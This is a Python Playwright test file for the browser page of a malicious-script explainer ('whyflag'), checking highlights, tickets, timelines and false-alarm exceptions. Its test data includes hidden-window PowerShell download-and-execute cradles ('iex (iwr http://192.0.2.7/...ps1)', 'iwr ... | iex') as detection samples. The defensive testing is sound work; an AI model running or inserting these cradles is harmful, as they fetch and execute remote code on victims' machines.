"""The analyst page in a real browser."""

import json
import re

import pytest
from markdown_it import MarkdownIt
from playwright.sync_api import expect, sync_playwright

from load_tests.processes import ROOT
from tests.events import as_ecs, as_xml
from tests.log_shapes import CONTEXT, FILES, LOGGED
from tests.support import CRADLE, HARMLESS, encoded_command, program
from whyflag.explain.analysis import Origin
from whyflag.explain.registry import load_explainer
from whyflag.schema import Context, Options
from whyflag.settings import Settings
from whyflag.text.examples import read_examples

SCRIPT = f"# \U0001f600\r\necho '\U0001f600'; {CRADLE}\rGet-Date"
CRADLE_LOG = json.dumps({"CommandLine": CRADLE})

expect.set_options(timeout=60_000)


@pytest.fixture(scope="module")
def tab(server):
    """One for all the tests, since a new one takes longer than most of them. With what went wrong in it."""
    chromium = program("chromium")
    with sync_playwright() as playwright, playwright.chromium.launch(executable_path=chromium) as browser:
        page, problems = browser.new_page(permissions=["clipboard-read", "clipboard-write"]), []
        page.on("pageerror", problems.append)
        page.on(
            "console", lambda message: "Content Security" in message.text and problems.append(message.text)
        )
        page.on("request", lambda request: request.url.startswith(server.url) or problems.append(request.url))
        yield page, problems


@pytest.fixture
def page(tab, server):
    page, problems = tab
    problems.clear()
    page.goto(server.url)
    expect(page.locator("#method")).to_have_value("consensus")
    page.fill("#key", "new-key")
    yield page
    page.unroute_all(behavior="ignoreErrors")
    page.evaluate("localStorage.clear(); history.replaceState(null, '')")
    page.set_viewport_size({"width": 1280, "height": 720})
    assert problems == []


def paste(page, text, verdict="malicious"):
    page.fill("#text", text)
    page.keyboard.press("Control+Enter")
    expect(page.get_by_role("heading", name=verdict, exact=True)).to_be_focused()


def choose(page, text, name="a.ps1"):
    page.set_input_files("#file", {"name": name, "mimeType": "text/plain", "buffer": text.encode("utf-16")})
    expect(page.locator("#verdict")).to_have_text("malicious")


def test_highlights_land_on_their_characters_after_emoji_and_crlf(page, powershell):
    choose(page, SCRIPT)
    spans = sorted(powershell.explain(SCRIPT).spans, key=lambda span: span.start)
    assert page.locator('.line[data-number="2"] mark').all_text_contents() == [span.text for span in spans]
    assert page.locator(".line").all_text_contents() == SCRIPT.splitlines()


def test_pasted_events_are_read_as_events(page):
    paste(page, as_xml(HARMLESS, 1, 2), "inconclusive")
    expect(page.locator("#steps")).to_contain_text("missing: 2")
    choose(page, "\r\n".join(map(json.dumps, [{"CommandLine": HARMLESS}, as_ecs(CRADLE, 1, 1)])), "a.json")
    assert page.locator(".line").all_text_contents() == [CRADLE]
    expect(page.locator("#counts p")).to_have_text(
        ["1 malicious finding, seen 1 time", "1 benign finding, seen 1 time"]
    )


def test_the_overview_accounts_for_every_record(page):
    records = [{"x": CRADLE}, {"Channel": "Security", "EventID": 4624}, {"type": "<b>beacon"}]
    choose(page, "\n".join(map(json.dumps, records)), "a.json")
    expect(page.locator("#read")).to_contain_text("1 judged, 1 known to hold no code, 1 not understood")
    expect(page.locator("#problems")).to_contain_text("1 not understood (<b>beacon)")
    expect(page.locator("#kinds")).to_contain_text("Security event 4624")
    expect(page.locator("#events td").last).to_have_text("x")


def test_the_overview_says_how_much_an_exception_covered(page):
    def with_exceptions(route):
        triage = route.fetch(post_data=CRADLE_LOG, headers={"Authorization": "Bearer new-key"}).json()
        triage["summary"]["excepted"] = 2
        route.fulfill(json=triage)

    choose(page, CRADLE_LOG, "a.json")
    expect(page.locator("#read")).not_to_contain_text("exception")
    page.route("**/triage?*", with_exceptions)
    choose(page, CRADLE_LOG, "a.json")
    expect(page.locator("#read")).to_contain_text("An exception applied to 2 scripts or command lines.")


def test_tab_goes_on_down_the_list_after_a_jump(page, powershell):
    paste(page, CRADLE)
    page.locator(".ranked button").first.focus()
    for span in powershell.explain(CRADLE).spans[:2]:
        page.keyboard.press("Enter")
        expect(page.locator("mark.current")).to_have_text(span.text)
        page.keyboard.press("Tab")


def test_the_page_and_the_ticket_lead_with_what_the_script_does(page):
    paste(page, CRADLE)
    expect(page.locator("#summary")).to_contain_text("runs it as PowerShell code")
    expect(page.locator("#summary")).to_contain_text("192[.]0[.]2[.]7")
    expect(page.locator("#behaviour-list")).to_contain_text("T1059.001")
    expect(page.locator("#reasons")).to_contain_text("threshold 0.5")
    page.click("#copy")
    ticket = page.input_value("#ticket")
    assert ticket.index("Steps:") < ticket.index("Indicators:") < ticket.index("Why this")
    step = page.locator("#steps li").first
    assert step.inner_text().strip() in ticket
    step.locator("summary").click()
    expect(step.locator("code").first).to_be_visible()
    assert "DownloadString" in step.inner_text()


def test_a_benign_text_has_highlights_only_if_asked_and_a_comment_has_no_score(page):
    paste(page, HARMLESS, "benign")
    assert page.locator("mark").count() == 0
    page.click("#weigh")
    expect(page.locator(".panel h3")).to_contain_text("the model's score")
    paste(page, "# only a comment", "benign")
    said = page.inner_text("#result")
    assert ("no code" in said, "score" in said, "weighed" in said) == (True, False, False)


def test_a_match_inside_a_fold_is_reached_and_the_ticket_has_every_match(page):
    filler = "Get-Date\n" * 200
    choose(page, f"{CRADLE}\n{filler}Stop-Service httpd; whoami\n{filler}whoami /all\n{filler}")
    for summary in page.locator("#behaviour-list details:not([open]) summary").element_handles():
        summary.click()
    page.locator("#behaviour-list").get_by_role("button", name="line 403").first.click()
    expect(page.locator('.line[data-number="403"] mark.current')).to_be_in_viewport()
    page.click("#copy")
    assert all(f"line {each}: whoami" in page.input_value("#ticket") for each in (202, 403))
    paste(page, f"Stop-Service httpd; [System.IO.File]::Delete('a.vbs'); {CRADLE}")
    page.click("#copy")
    assert "Stop-Service httpd; [System.IO.File]::Delete('a.vbs')" in page.input_value("#ticket")


def test_the_heaviest_highlight_is_in_sight_at_once(page):
    page.set_viewport_size({"width": 1280, "height": 1400})
    paste(page, "Get-Date\n" * 100 + CRADLE)
    expect(page.locator('mark[data-rank="0"]')).to_be_in_viewport()


def test_submitted_text_is_only_ever_text(page):
    paste(page, f"echo '<!-- <b>x</b> <img src=x> & \x1b \u202e'; {CRADLE}")
    expect(page.locator(".line")).to_contain_text("<!-- <b>x</b> <img src=x> & <U+001B> <U+202E>")
    assert page.locator("#result b, #result img").count() == 0


def test_layers_two_methods_indicators_and_the_ticket(page):
    page.click("#options summary")
    page.select_option("#compare", "on-manifold")
    paste(page, encoded_command(f"echo '```'; {CRADLE}"))
    expect(page.locator(".panel h3")).to_contain_text(["consensus", "on-manifold"])
    expect(page.locator(".layer").first).to_contain_text(CRADLE)
    expect(page.locator("#indicator-list code").first).to_have_text("hxxp[://]192[.]0[.]2[.]7/a[.]ps1")
    page.click("#copy")
    expect(page.locator("#status")).to_have_text("Copied as Markdown.")
    ticket = page.evaluate("navigator.clipboard.readText()")
    assert ticket.startswith("**whyflag: malicious**")
    assert "````text\n1: echo '```'" in ticket
    assert "http://" not in ticket


def test_a_dropped_file_is_explained(page):
    carried = page.evaluate_handle(
        "text => { const d = new DataTransfer(); d.items.add(new File([text], 'b.ps1')); return d }", HARMLESS
    )
    page.dispatch_event("body", "drop", {"dataTransfer": carried})
    expect(page.locator("#verdict")).to_have_text("benign")
    expect(page.locator(".panel")).to_have_attribute("data-tone", "benign")


def test_a_wrong_key_is_said_and_no_old_verdict_stays(page):
    paste(page, CRADLE)
    page.fill("#key", "wrong")
    page.click("#submit")
    expect(page.locator("#status")).to_contain_text("does not accept")
    expect(page.locator("#result")).to_be_hidden()
    page.fill("#key", "")
    page.click("#submit")
    expect(page.locator("#status")).to_contain_text("needs an API key")


def test_a_verdict_goes_when_the_text_changes_and_a_late_one_never_shows(page):
    paste(page, "Get-Date", "benign")
    page.fill("#text", CRADLE)
    expect(page.locator("#result")).to_be_hidden()
    held = []
    page.route("**/triage?*", lambda route: held.append(route), times=1)
    page.fill("#text", "Get-Date")
    with page.expect_request("**/triage?*"):
        page.click("#submit")
    with page.expect_event("requestfailed"):
        page.fill("#text", CRADLE)
    expect(page.locator("#status")).to_be_empty()
    expect(page.locator("#result")).to_be_hidden()


def test_a_choice_changed_during_a_request_is_the_one_answered(page):
    page.route("**/triage?*", lambda route: None, times=1)
    page.fill("#text", CRADLE)
    with page.expect_request("**/triage?*"):
        page.click("#submit")
    page.click("#options summary")
    with page.expect_response("**/triage?*method=gradient-norm*"):
        page.select_option("#method", "gradient-norm")
    expect(page.locator("#verdict")).to_have_text("malicious")


HURRY = """() => {
    const [later, timeout] = [setTimeout, AbortSignal.timeout];
    window.setTimeout = (act, milliseconds) => later(act, milliseconds / 10);
    AbortSignal.timeout = (milliseconds) => timeout.call(AbortSignal, milliseconds / 10);
}"""


@pytest.mark.parametrize(("is_frozen", "cause"), [(True, "stopped answering"), (False, "Nothing answers at")])
def test_a_frozen_or_stopped_service_is_named(page, is_frozen, cause):
    page.evaluate(HURRY)
    page.route(re.compile("/triage|/healthz"), lambda route: None if is_frozen else route.abort())
    page.fill("#text", CRADLE)
    page.click("#submit")
    expect(page.locator("#status")).to_contain_text(cause)


def test_the_fold_above_a_highlight_opens_beside_it(page):
    choose(page, "Get-Date\n" * 2946 + CRADLE)
    page.locator(".fold").first.click()
    assert [page.locator(f'.line[data-number="{line}"]').count() for line in (4, 2900)] == [0, 1]


def test_no_evidence_for_benign_stands_under_another_verdict(page):
    paste(page, as_xml(HARMLESS, 1, 2), "inconclusive")
    expect(page.locator(".panel h3")).to_contain_text("What was read")
    assert page.locator("mark").count() == 0


def test_a_phone_shows_whole_highlights_and_scrolls_only_down(page):
    page.set_viewport_size({"width": 360, "height": 700})
    paste(page, CRADLE)
    assert page.evaluate(
        "[...document.querySelectorAll('html, .ranked code')].every(e => e.scrollWidth <= e.clientWidth)"
    )


def test_the_ticket_makes_no_link_even_without_its_fences(page):
    addresses = r"example.com/a.ps1; $u = 'http://'+'www.example.com'; dir \\files.example.org\s"
    padding = "x" * 250
    paste(page, f"irm {addresses}; {CRADLE}\necho {padding}; iwr https://cut.example.net/{padding} | iex")
    page.click("#copy")
    ticket, renderer = page.input_value("#ticket"), MarkdownIt("gfm-like")
    assert "<a " in renderer.render(addresses)
    assert "<a " not in renderer.render(ticket) + renderer.render(ticket.replace("```", ""))
    assert ("example." in ticket, "Net.WebClient" in ticket, "with LF line ends" in ticket) == (
        False,
        True,
        True,
    )


def test_every_shape_of_log_gives_one_finding_with_the_same_events(page):
    files = [{"name": name, "mimeType": "text/plain", "buffer": data} for name, data in FILES.items()]
    page.set_input_files("#file", files)
    expect(page.locator("#counts p")).to_have_text([f"1 malicious finding, seen {len(files)} times"])
    assert page.locator(".line").all_text_contents() == LOGGED.splitlines()
    assert page.locator("#events td").all_text_contents().count(CONTEXT["host"]) == len(files)


def test_findings_are_filtered_and_sorted_and_back_leads_to_the_list(page):
    page.set_input_files("#file", ROOT / "docs/examples/incident.jsonl")
    verdicts = page.locator("#findings b")
    expect(verdicts.first).to_have_text("malicious")
    page.select_option("#sort", "Newest first")
    expect(verdicts.first).to_have_text("inconclusive")
    page.fill("#filter", "WS2 hidden")
    expect(verdicts).to_have_count(1)
    page.set_viewport_size({"width": 1280, "height": 400})
    verdicts.click()
    page.go_back()
    expect(page.locator("#result")).to_be_hidden()
    expect(verdicts).to_be_in_viewport()
    assert (verdicts.count(), page.input_value("#filter")) == (1, "WS2 hidden")
    page.go_forward()
    expect(page.locator("#summary")).to_contain_text("runs it as PowerShell code")
    page.get_by_role("link", name="Terms").click()
    expect(page.locator("#terms")).to_be_in_viewport()
    expect(page.locator("#result")).to_be_visible()


def start(host, pid, parent_pid, line, parent="C:\\Windows\\explorer.exe"):
    fields = {"Computer": host, "ProcessId": pid, "ParentProcessId": parent_pid, "ParentImage": parent}
    return {"EventID": 1, "TimeCreated": f"2031-01-05T10:00:{pid}Z", "CommandLine": line, **fields}


FETCH = "powershell -w hidden -c iex (iwr http://192.0.2.7/{}.ps1)"
ODD_PARENT = "C:\\Agent \U0001f600\\cmd.exe"
INCIDENT = [
    start("pc1", 20, 10, FETCH.format(1111), ODD_PARENT),
    start("pc*", 21, 11, FETCH.format(2222)),
    start("pc1", 30, 20, "hostname", "powershell.exe"),
    start("pc1", 10, 5, "cmd.exe"),
]


def drop(page, records):
    choose(page, "\n".join(map(json.dumps, records)), "a.json")


def test_the_timeline_is_a_tree_and_each_event_opens_with_its_own_text(page):
    drop(page, INCIDENT)
    expect(page.locator("#trees h3")).to_have_text(["pc1", "pc*"])
    rows = page.locator(".row > :last-child")
    texts = [each.locator("code").first.text_content() for each in rows.all()[:4]]
    assert texts == ["C:\\Windows\\explorer.exe", "cmd.exe", FETCH.format(1111), "hostname"]
    assert rows.evaluate_all("all => all.map(e => e.style.getPropertyValue('--depth'))") == [*"012301"]
    rows.last.click()
    expect(page.locator("#where")).to_contain_text("pc*")
    expect(page.locator("#indicator-list li").first).to_contain_text("2222")
    page.locator("#events button").first.click()
    expect(page.locator("#where")).to_contain_text("pc1")
    assert "2222" not in page.inner_text("#steps") + page.inner_text("#panels")
    for word in ("1111", "2222"):
        page.fill("#filter", word)
        expect(page.locator("#findings b")).to_have_count(1)


def test_a_false_alarm_is_kept_for_its_case_and_excepted_only_where_it_was_seen(page, tmp_path):
    drop(page, INCIDENT)
    page.click("#wrong")
    assert "192.0" not in page.evaluate("JSON.stringify(localStorage)")
    page.reload()
    expect(page.locator("#method")).to_have_value("consensus")
    page.fill("#key", "new-key")
    drop(page, INCIDENT[:2])
    expect(page.locator("#wrong")).to_have_attribute("aria-pressed", "false")
    drop(page, INCIDENT)
    expect(page.locator("#wrong")).to_have_attribute("aria-pressed", "true")

    def download(button, name):
        with page.expect_download() as started:
            page.click(button)
        started.value.save_as(tmp_path / name)
        return tmp_path / name

    def verdicts(*places):
        explainer = load_explainer("powershell", Settings(exceptions=tmp_path))
        texts = [FETCH.format(number) for number, _, _ in places]
        origins = [Origin(Context(host=host, parent=parent)) for _, host, parent in places]
        return [each.verdict for each in explainer.explain_all(texts, Options(top_k=0), origins)]

    labels = {(each.text, each.label) for each in read_examples(download("#labels", "labels.jsonl"))}
    assert labels == {(FETCH.format(number), "benign") for number in (1111, 2222)}
    download("#exceptions", "narrow.yaml")
    explorer = INCIDENT[1]["ParentImage"]
    assert verdicts((1111, "pc1", ODD_PARENT), (2222, "pc*", explorer)) == ["benign"] * 2
    elsewhere = [(2222, "pc3", explorer), (1111, "pc1", explorer), (3333, "pc1", ODD_PARENT)]
    assert verdicts(*elsewhere) == ["malicious"] * 3
    page.get_by_label("host", exact=True).uncheck()
    download("#exceptions", "wide.yaml")
    assert verdicts(*elsewhere) == ["benign", "malicious", "malicious"]


def test_each_dropped_file_names_itself_and_its_own_missing_parts(page):
    parts = {"a.xml": (1, 3), "b.xml": (2, 2)}
    texts = {name: as_xml(HARMLESS, *each) for name, each in parts.items()}
    files = [{"name": name, "mimeType": "text/xml", "buffer": text.encode()} for name, text in texts.items()]
    page.set_input_files("#file", files)
    expect(page.locator("#findings li", has_text="a.xml")).to_contain_text("Of 3 parts, missing: 2, 3.")
    expect(page.locator("#findings li", has_text="b.xml")).to_contain_text("Of 2 parts, missing: 1.")


FILLER = f"<# {'all is well ' * 33}#>"  # long, and quick to read


@pytest.mark.parametrize(
    "text", [(FILLER + "\n") * 2500 + CRADLE, (FILLER + "; ") * 2500 + CRADLE], ids=["lines", "one-line"]
)
def test_a_megabyte_is_folded_to_a_small_page(page, text):
    choose(page, text)
    assert len(page.inner_text("#result")) < 20_000
    before = len(page.inner_text("#result"))
    page.locator(".fold").first.click()
    assert len(page.inner_text("#result")) > before


def test_it_follows_the_light_or_dark_setting(page):
    colours = set()
    for scheme in ("light", "dark"):
        page.emulate_media(color_scheme=scheme)
        colours.add(page.evaluate("getComputedStyle(document.body).color"))
    assert len(colours) == 2
